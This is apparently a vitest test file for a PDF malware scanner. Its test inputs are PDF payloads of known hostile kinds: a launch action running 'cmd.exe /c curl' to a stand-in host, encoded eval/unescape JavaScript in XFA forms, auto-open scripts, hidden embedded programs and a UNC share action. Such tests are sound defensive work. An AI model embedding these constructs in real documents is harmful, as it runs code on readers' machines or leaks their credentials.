import { zlibSync } from 'fflate';
import { expect, test } from 'vitest';
import { hex, magic } from '../../bytes/bytes.ts';
import { buildPdf, pdfWithAttachment } from '../../samples/documents.ts';
import { ordinaryProgram } from '../../samples/programs.ts';
import { ScanBudget } from '../../scan/budget.ts';
import { join, lockedDocument, pdfWithPackedAction } from '../../testing/documents.ts';
import { scanBytes } from '../../testing/scan-bytes.ts';
import { DocumentSurvey } from '../document/survey.ts';
import { filterNamed } from './filters.ts';

const URL = 'https://stage.invalid/a';
const PROGRAM = ordinaryProgram();
const LAUNCH = `<< /S /Launch /Win << /F (cmd.exe) /P (/c curl ${URL}) >> >>`;
const HIDDEN_SCRIPT = `eval(unescape("${hex(magic(`eval(app.launchURL("${URL}"))`)).replace(/../g, '%$&')}"))`;

const onOpening = (action: string) => buildPdf(`/OpenAction ${action}`);
const link = (action: string) => buildPdf('', [`<< /Subtype /Link /A ${action} >>`]);

// prettier-ignore
test.each([
  ['a launch action', onOpening(LAUNCH)],
  ['the same behind a click', link(LAUNCH)],
  ['the same in an object stream', pdfWithPackedAction(LAUNCH)],
  ['the same in an earlier version of an object', join(buildPdf('/OpenAction 4 0 R', [LAUNCH]), '4 0 obj null endobj\n%%EOF')],
  ['the same inside another stream', buildPdf('/OpenAction 9 0 R', [['', magic(`9 0 obj ${LAUNCH} endobj`)]])],
  ['the same in the trailer', magic(`%PDF-1.4\ntrailer << /Root << /OpenAction ${LAUNCH} >> >>\n%%EOF`)],
  ['the same behind a false start', join('GIF89a', onOpening(LAUNCH))],
  ['a site that opens by itself', onOpening(`<< /S /URI /URI <${hex(magic(URL))}> >>`)],
  ['the same, next in a chain on a page', buildPdf('', [`<< /Type /Page /AA << /O << /S /Named /Next [5 0 R] >> >> >>`, `<< /S /URI /URI (\\150${URL.slice(1)}) >>`])],
  ['a script that opens a site by itself', onOpening(`<< /S /JavaScript /JS (app.launchURL("${URL}")) >>`)],
  ['names in codes', link(`<< /S /J#61vaScript /#4aS (app.alert("${URL}")) >>`)],
  ['an encoded script under two filters', buildPdf('/OpenAction << /JS 4 0 R >>', [['/Filter [/AHx /Fl]', magic(hex(zlibSync(magic(HIDDEN_SCRIPT))))]])],
  ['an encoded script in an XFA form', buildPdf('/AcroForm << /XFA [(template) 4 0 R] >>', [['', magic(`<event activity="initialize"><script>${HIDDEN_SCRIPT}</script></event>`)]])],
])('%s is an alarm, and its address is found', async (_, bytes) => {
  const [{ verdict, indicators, gaps }] = await scanBytes('a.pdf', bytes);
  expect(['suspicious', 'malware-like']).toContain(verdict.level);
  expect(indicators.map(({ value }) => value)).toContain(URL);
  expect(gaps).toEqual([]);
});

test.each([
  ['attached', pdfWithAttachment('a.txt', PROGRAM)],
  ['attached unpacked', buildPdf('', [['/Type /EmbeddedFile', PROGRAM]])],
  ['in a stream of no kind', buildPdf('', [['', PROGRAM]])],
  ['in a packed stream of no kind', buildPdf('', [['/Filter /FlateDecode', zlibSync(PROGRAM)]])],
  ['behind the end', join(buildPdf(), PROGRAM)],
])('a program %s is found once', async (_, bytes) => {
  const [{ verdict, findings }, ...inside] = await scanBytes('a.pdf', bytes);
  expect(verdict.level).toBe('suspicious');
  expect(findings.map(({ code }) => code)).toContain('document-program');
  expect(inside.filter(({ file }) => file.format === 'pe')).toHaveLength(1);
});

test.each([
  ['opens its attachment', '<< /JS (this.exportDataObject({ cName: "a", nLaunch: 2 })) >>'],
  ['signs in to a share', '<< /S /GoToE /F (\\\\\\\\stage.invalid\\\\a) >>'],
])('one that %s is suspicious', async (_, action) => {
  expect((await scanBytes('a.pdf', onOpening(action)))[0].verdict.level).toBe('suspicious');
});

test('links, a first page and a form that adds up are facts', async () => {
  const [{ verdict }] = await scanBytes(
    'a.pdf',
    buildPdf('/OpenAction [3 0 R /Fit]', [
      `<< /A << /S /URI /URI (${URL}) >> >>`,
      '<< /A << /S /URI /URI (http://other.invalid) >> >>',
      '<< /FT /Tx /AA << /C << /JS (AFSimple_Calculate("SUM", "a")) >> >> >>',
    ]),
  );
  expect(verdict.level).toBe('no-signs');
  expect(verdict.explanation).toMatch(
    /^The PDF has 1 script\..*links to 2 sites\..*attacks an out-of-date app/,
  );
});

test.each([
  'rc4-40.pdf',
  'rc4-128.pdf',
  'aes-128.pdf',
  'aes-256-r5.pdf',
  'aes-256-secret.pdf',
] as const)('%s, which qpdf encrypted, is read', async (name) => {
  const passwords = name.includes('secret') ? ['wrong', 'secret'] : [];
  const [{ facts, gaps }, script] = await scanBytes(name, lockedDocument(name), { passwords });
  expect([facts?.document?.remotes, gaps]).toEqual([[URL], []]);
  expect(script.file.size).toBe('app.alert(1);'.length);
});

test.each([
  ['locked', lockedDocument('aes-256-secret.pdf')],
  ['truncated', buildPdf().slice(0, 150)],
  ['damaged', buildPdf('', [['/N 1 /First 4 /Filter /JBIG2Decode', magic('a')]])],
  ['limit', buildPdf(`/A ${'['.repeat(200)}`)],
])('a %s gap keeps it from being cleared', async (basis, bytes) => {
  expect((await scanBytes('a.pdf', bytes))[0].verdict).toMatchObject({
    level: 'not-assessed',
    basis,
  });
});

test.each([
  // The example in ISO 32000, 7.4.4.2.
  ['LZW', '\x80\x0b\x60\x50\x22\x0c\x0c\x85\x01', '-----A---B'],
  ['A85', '87cURD]i,"Ebo80~>', 'Hello World!'],
  ['RL', '\x01ab\xfec\x80', 'abccc'],
])('undoes the %s filter', (name, packed, plain) => {
  const survey = new DocumentSurvey(new ScanBudget(0));
  expect(filterNamed(name)(magic(packed), survey, (_, usual) => usual)).toEqual(magic(plain));
});
